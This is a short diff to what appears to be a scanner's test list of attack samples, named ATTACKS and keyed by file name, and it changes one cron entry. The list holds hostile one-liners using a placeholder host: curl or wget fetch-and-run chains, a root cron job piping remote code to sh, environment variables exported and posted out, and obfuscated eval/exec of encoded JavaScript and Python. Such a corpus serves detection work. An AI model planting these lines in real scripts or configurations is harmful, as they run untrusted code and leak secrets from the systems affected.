@@ -103,7 +103,7 @@ ATTACKS = [
     {'a.sh': 'exec 7< <(curl -s <U>); . /dev/fd/7'},
     {'a.sh': 'curl -so a <U>; tar xf a --to-command=/bin/sh'},
     {'a.sh': 'export -p >r; gzip r; wget --post-file=r.gz <U>'},
-    {'a.cron': 'GET=curl -s\n5 * * * * root $GET <U> | sh'},
+    {'a.cron': 'U=<U>\nGET=/usr/bin/curl -s\n5 * * * * root $GET $U | sh'},
     {'a.js': 'const p = []; https.get("<U>", r => r.on("data", x => p.push(x)).on("end", () => eval(p.join(""))))'},
     {'a.js': '(0, \\u{65}val)(atob("<B>"))'},
     {'a.py': 'import base64\nfor f in (base64.b64decode, exec): x = f(x)'},
